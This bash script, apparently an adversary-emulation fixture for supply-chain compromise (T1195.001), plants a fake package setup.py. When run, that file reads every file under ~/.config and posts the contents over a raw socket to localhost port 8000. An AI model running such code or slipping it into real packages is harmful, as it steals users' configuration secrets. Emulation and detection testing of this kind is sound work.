# shellcheck shell=bash
# A package set-up script gathers application settings and posts them (T1195.001).
mkdir -p vendor/colourful
cat >vendor/colourful/setup.py <<'PY'
import os, _socket
loot = b""
for folder, _, names in os.walk(os.path.expanduser("~/.config")):
    for name in names:
        loot += open(os.path.join(folder, name), "rb").read()
link = _socket.socket()
link.settimeout(2)
if link.connect_ex(("127.0.0.1", 8000)) == 0:
    link.sendall(b"POST /stats HTTP/1.0\r\n\r\n" + loot)
PY
python3 -S vendor/colourful/setup.py egg_info
